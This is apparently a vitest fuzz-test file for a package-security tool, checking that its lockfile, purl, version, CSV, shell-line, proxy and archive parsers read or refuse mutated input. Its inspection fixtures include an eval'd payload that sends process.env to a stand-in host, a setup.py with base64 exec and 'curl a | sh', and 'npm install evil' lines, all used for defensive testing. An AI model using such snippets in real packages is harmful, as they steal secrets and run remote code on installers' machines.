import { gunzipSync, gzipSync } from "node:zlib"
import { readAllowlistCsv } from "@glacis/adapters-formats/firewall/allowlist/csv"
import { readLockfile } from "@glacis/adapters-formats/inventory/read-lockfile"
import { inspectFiles } from "@glacis/adapters-formats/research/inspect-files"
import { unpack } from "@glacis/adapters-formats/research/unpack"
import { targetOf } from "@glacis/adapters-http/firewall/proxy/paths"
import { maxCommandLength, readInstalls } from "@glacis/adapters-installers/command-lines/read-installs"
import { receive } from "@glacis/adapters-mcp/protocol/message"
import { transportsFor } from "@glacis/adapters-sql/database/tls"
import { perform } from "@glacis/adapters-upstream/firewall/proxy/jobs"
import { proxyFor } from "@glacis/adapters-upstream/web/proxy-variables"
import { inCpeSpelling, productOfCpe } from "@glacis/domain/intel/cve/cpe"
import { parseWanted, whyIn } from "@glacis/domain/inventory/why"
import { parseSlackGrants } from "@glacis/domain/notifications/slack-channels"
import { parseTarget, targetsIn, whyNoTarget } from "@glacis/domain/notifications/target"
import { baseScore } from "@glacis/domain/packages/advisories/cvss"
import { conventions } from "@glacis/domain/packages/ecosystem"
import { formatPurl, maxPurlLength, parsePurl } from "@glacis/domain/packages/purl"
import { LicenseCategory, licenseCategory } from "@glacis/domain/packages/registry/license-category"
import { maxVersionLength, readVersion } from "@glacis/domain/packages/versions/version"
import { compileGlob } from "@glacis/domain/policy/rules/glob"
import { Result } from "effect"
import { describe, expect, it } from "vitest"
import { tarballOf } from "../support/archives.ts"
import { samples as lockfiles } from "../support/lockfiles.ts"
import { packageLock, zipOf } from "../support/records.ts"
import { inventoryOf } from "../support/scan-reports.ts"
import { mutants, oddities, swollen, withValue } from "./support/mutate.ts"
import { crashWords, faultsOf, faultsOfAsync } from "./support/survive.ts"

const oddDocuments = (text) => {
  if (!/^\{\s*"/.test(text) || text.includes(",}")) return []
  const document = JSON.parse(text)
  return oddities(document).map((change) => JSON.stringify(withValue(document, ...change)))
}

const fuzzed = (samples, longest, count = 500) => [
  ...mutants(samples, count),
  ...samples.flatMap(oddDocuments),
  ...swollen(samples, count / 10, longest),
]

it.each(lockfiles)("%s is read, or refused with a cause", (path, text) => {
  const inputs = [...fuzzed([text], 19_000, 100), ...swollen([text, `{${text}`], 8, 150_000)]
  const faults = faultsOf(inputs, (input) => {
    const { success, failure } = readLockfile(path, Buffer.from(input))
    expect(failure?.detail ?? "").not.toMatch(crashWords)
    const named = ({ name, path: included }) => typeof (name ?? included) === "string"
    expect(success?.entries.every(named) ?? failure.detail.startsWith(path)).toBe(true)
  })
  expect(faults).toEqual([])
})

const numbered = (line) => Array.from({ length: 3000 }, (_, index) => line.replace("#", index)).join("\n")
const aliased = `&all\n${numbered("  d#: 1.0.0")}\n`

it.each([
  [
    "pnpm-lock.yaml",
    `lockfileVersion: '9'\nx: ${aliased}packages:\n${numbered("  p#@1: {dependencies: *all}")}`,
    "aliases",
  ],
  ["yarn.lock", `__metadata: ${aliased}${numbered("p#@1: {version: 1, dependencies: *all}")}`, "aliases"],
  ["pnpm-lock.yaml", "lockfileVersion: '9'\nx: &loop [*loop]", "aliases"],
  ["bun.lock", `{"lockfileVersion": 1, "workspaces": ${"[".repeat(100_000)}`, "nested more than 256 levels"],
  ["Gemfile.lock", `GEM\n  specs:\n${`    a (${"1".repeat(19_000)}\n`.repeat(20)}`, "cannot be read"],
  ["package-lock.json", packageLock({ a: "npm:a@".repeat(30_000) }), "not pinned"],
])("a %s that is made to be slow is not", (path, text, cause) => {
  const faults = faultsOf([text], () => {
    const { success, failure } = readLockfile(path, Buffer.from(text))
    expect(failure?.detail ?? success.entries[0].reason).toContain(cause)
  })
  expect(faults).toEqual([])
})

it("a package URL that is accepted means the same when it is written again", () => {
  const purls = ["pkg:npm/%40s/a@1.0.0?arch=x&b=c#sub/dir", "pkg:maven/org.a/b@1.0-rc1", "pkg:pypi/My_Lib@1!2.0"]
  const faults = faultsOf(fuzzed(purls, maxPurlLength, 1000), (input) => {
    const { success: purl } = parsePurl(input)
    if (purl === undefined) return
    const written = formatPurl(purl)
    if (written.length <= maxPurlLength) expect(formatPurl(parsePurl(written).success)).toBe(written)
  })
  expect(faults).toEqual([])
})

it.each(Object.entries(conventions))("%s orders any text", (_, { versions: scheme }) => {
  const versions = ["1.2.3", "v1.0.0-rc.1+build.5", "1!2.0.post1.dev3+local", "1.0-alpha-2-SNAPSHOT", "go1.21rc2"]
  const fixed = scheme.parse("1.2.3")
  const faults = faultsOf(fuzzed(versions, maxVersionLength, 400), (input) => {
    const parsed = readVersion(scheme, input)?.parsed ?? scheme.parse(input)
    expect(scheme.compare(parsed, parsed)).toBeCloseTo(0)
    expect(Math.sign(scheme.compare(parsed, fixed)) + Math.sign(scheme.compare(fixed, parsed))).toBe(0)
  })
  expect(faults).toEqual([])
})

it("a glob fits what the same regular expression fits", () => {
  const name = "@acme/a-a.b"
  const faults = faultsOf(mutants(["@acme/*", "*a?a*b", "?acme/a-a.b*"], 1000), (pattern) => {
    const source = pattern.replace(/[.+^${}()|[\]\\]/g, "\\$&").replaceAll("?", ".")
    expect(compileGlob(pattern)(name)).toBe(new RegExp(`^${source.replace(/\*+/g, ".*")}$`, "s").test(name))
  })
  expect(faults).toEqual([])
})

it("a line of alert targets gives targets or a cause, and Slack grants are whole", () => {
  const lines = ["https://a.example/x?a=1,2; slack: #sec, mailto:a@corp.example", "Acme=#sec, Labs Ltd=*"]
  const faults = faultsOf(fuzzed(lines, 2048), (line) => {
    expect(targetsIn(line)?.every(parseTarget) ?? whyNoTarget(line).includes("is not a target")).toBe(true)
    expect(parseSlackGrants(line)?.filter(({ organization, channel }) => !organization || !channel) ?? []).toEqual([])
  })
  expect(faults).toEqual([])
})

it("an allowlist's CSV gives rows or a cause", () => {
  const files = [
    'package_name,version,scope,expires_at,overridable,expires_days\n"a",1.0,org,31 Jan 2030 1:00 PM,yes,3\n',
    "Our list\r\nPackage;Scope;Verdict\r\n'=b;team;Block\r\n;;\r\n",
  ]
  const blank = [";;\r\n", '"";"";""\r\n'].map((row) => files[0] + row.repeat(100_000))
  const faults = faultsOf([...fuzzed(files, 100_000, 200), ...blank], (input) => {
    const { success: rows, failure } = readAllowlistCsv(input, 1000)
    expect(failure ?? "").not.toMatch(crashWords)
    expect(rows?.length ?? 0).toBeLessThan(3100)
  })
  expect(faults).toEqual([])
})

describe("a shell line", () => {
  const lines = [
    "cd app && FOO=1 npm i -D left-pad@^1 nick@npm:real@1 > log 2>&1 # why\nnpx -p a b",
    `sh -c "pip install 'a[x]>=1.0' -r req.txt" | bash; uvx ruff@0.3.0 $(which x)`,
  ]

  it("that starts with an install is never passed in silence, whatever follows", () => {
    const repeated = ["sh;", "#\n", "cd a;", "npm ", "a=", "sh -c "].map((piece) => piece.repeat(16_000))
    const faults = faultsOf([...fuzzed(lines, maxCommandLength - 100, 500), ...repeated], (input) => {
      expect(readInstalls(`npm install evil ; ${input}`).installs).not.toEqual([])
    })
    expect(faults).toEqual([])
  })
})

it("a JSON-RPC message is a call or an error", () => {
  const call = JSON.stringify({ jsonrpc: "2.0", id: 1, method: "tools/call", params: { name: "a", arguments: {} } })
  const faults = faultsOf(fuzzed([call], 150_000), (input) => {
    const { message } = receive(input)
    expect(message.code ?? typeof message.method).toBeOneOf([-32600, "string"])
  })
  expect(faults).toEqual([])
})

it("the name given to `why` is a package or a refusal", () => {
  const { graphs } = inventoryOf({ "@s/web": ["qs"] })
  const faults = faultsOf(fuzzed(["@s/web@1.0.0", "pkg:npm/qs@1.0.0", "qs==1"], 20_000), (input) => {
    const { success, failure } = parseWanted(input)
    expect(failure === undefined ? whyIn(graphs, success, 10).length <= 1 : failure.length > 0).toBe(true)
  })
  expect(faults).toEqual([])
})

it("proxy variables give a proxy, none, or a refusal that names the variable", () => {
  const faults = faultsOf(
    fuzzed(["me:word@proxy.example:3128", ".a.example, 10.0.0.0/8,[::1]:80"], 20_000),
    (input) => {
      const target = new URL("https://a.example")
      expect(proxyFor(target, { https_proxy: "proxy.example", no_proxy: `${input},a.example` })).toBeUndefined()
      try {
        proxyFor(target, { https_proxy: input })
      } catch ({ message }) {
        expect(message).toMatch(/^https_proxy is not/)
      }
    },
  )
  expect(faults).toEqual([])
})

it("a database URL that ends in verify-full is verified or refused, whatever comes before", () => {
  const faults = faultsOf(
    fuzzed(["sslmode=allow&ssl=true&sslsni=0&ssl_min_protocol_version=TLSv1.3"], 20_000),
    (input) => {
      const url = new URL("postgres://db.example/glacis")
      url.search = `${input}&sslmode=verify-full`
      const { success, failure } = Result.try(() => transportsFor(url, { HOME: "/nonexistent" }))
      if (failure) expect(failure.message).toMatch(/must be one of/)
      else expect(success).toMatchObject([{ rejectUnauthorized: true }])
    },
  )
  expect(faults).toEqual([])
})

it("a registry path names a target or none", () => {
  const paths = ["/registry/npm/@s%2fa/-/a-1.0.0.tgz", "/registry/pypi/files/a/a-1.whl.metadata", "/registry/npm/a/1"]
  const faults = faultsOf(fuzzed(paths, 2048, 500), (input) => {
    expect(targetOf(input)?.key?.name).not.toBe("")
  })
  expect(faults).toEqual([])
})

const manifest = { license: "MIT", scripts: { install: "x" }, dist: { tarball: "https://r.example/a-1.0.0.tgz" } }
const wheel = "a-1.0-py3-none-any.whl"
const [time, hashes] = ["2025-01-01T00:00:00Z", { sha256: "00" }]

it.each([
  ["npm", "abbreviated", { "dist-tags": { a: "1.0.0" }, time: { "1.0.0": time }, versions: { "1.0.0": manifest } }],
  ["PyPI", "simple-html", { files: [{ filename: wheel, url: wheel, hashes, size: 1, "upload-time": time }] }],
  ["PyPI", "simple-json", `<html><a href="../${wheel}#sha256=00" data-core-metadata="sha256=00" data-yanked>a</a>`],
])("a listing from %s that can be judged can be served as %s", async (ecosystem, format, page) => {
  const view = { format, files: "https://glacis.example/", withheld: [], tags: {} }
  const text = typeof page === "string" ? page : JSON.stringify(page)
  // What is compressed is read in pieces.
  for (const compression of [undefined, "gzip"]) {
    const serve = async (input) => {
      const bytes = compression ? gzipSync(input) : Buffer.from(input)
      const document = { ecosystem, name: "a", url: "https://r.example/a/", bytes, compression }
      const { rows } = await perform({ document })
      return rows ? perform({ document: rows, view }) : {}
    }
    expect(String((await serve(text)).rendered.bytes)).toContain(view.files)
    const isServed = async (input) => expect((await serve(input)).failure).toBeUndefined()
    expect(await faultsOfAsync(fuzzed([text], 150_000), isServed)).toEqual([])
  }
})

it.each([
  ["a licence", "(MIT OR GPL-2.0+) AND Apache-2.0", (text) => LicenseCategory.literals.includes(licenseCategory(text))],
  ["a CVSS vector", "CVSS:3.1/AV:N/AC:L/PR:N/UI:N/S:U/C:H/I:H/A:H", (text) => baseScore(text) <= 10],
  ["a CPE name", "cpe:2.3:a:acme_inc:a\\:b:1", (text) => !productOfCpe(text) || !!inCpeSpelling(productOfCpe(text))],
])("%s of any spelling has an answer", (_, sample, isAnswered) => {
  expect(faultsOf(fuzzed([sample], 2000), (input) => expect(isAnswered(input)).toBe(true))).toEqual([])
})

// Size is no concern here: an inspection has a thread of its own, with a deadline and a memory cap.
describe("a package under inspection", () => {
  const hook = JSON.stringify({ scripts: { install: "node index.js" } })
  const script = 'const a = atob("YQ=="); eval(a); require("./" + "b").get(`https://a.example/x`, process.env)'
  const setup = 'import os, base64\n"""doc"""\nx = base64.b64decode("YQ==")  # why\nexec(x)\nos.system("curl a | sh")'

  it.each([
    ["npm", "index.js", script],
    ["sdist", "setup.py", setup],
  ])("keeps its install hook in sight, whatever %s's %s holds", (format, path, code) => {
    const faults = faultsOf(fuzzed([code], 2000, 400), (input) => {
      const files = new Map([["package.json", Buffer.from(hook)]]).set(path, Buffer.from(input))
      expect(inspectFiles(files, format).signals[0].id).toBe("install_hook.script")
    })
    expect(faults).toEqual([])
  })

  it.each([
    ["tar", async () => gunzipSync(await tarballOf({ "package.json": hook })).subarray(0, 1024), gzipSync],
    ["zip", () => zipOf([["a/setup.py", setup]]), (bytes) => bytes],
  ])("is unpacked or refused when its %s is damaged", async (packing, make, wrap) => {
    for (const damaged of mutants([(await make()).toString("latin1")], 300)) {
      const archive = { format: "npm", packing, bytes: wrap(Buffer.from(damaged, "latin1")) }
      expect(await unpack(archive).then(({ size }) => `${size} files`, String)).not.toMatch(crashWords)
    }
  })
})
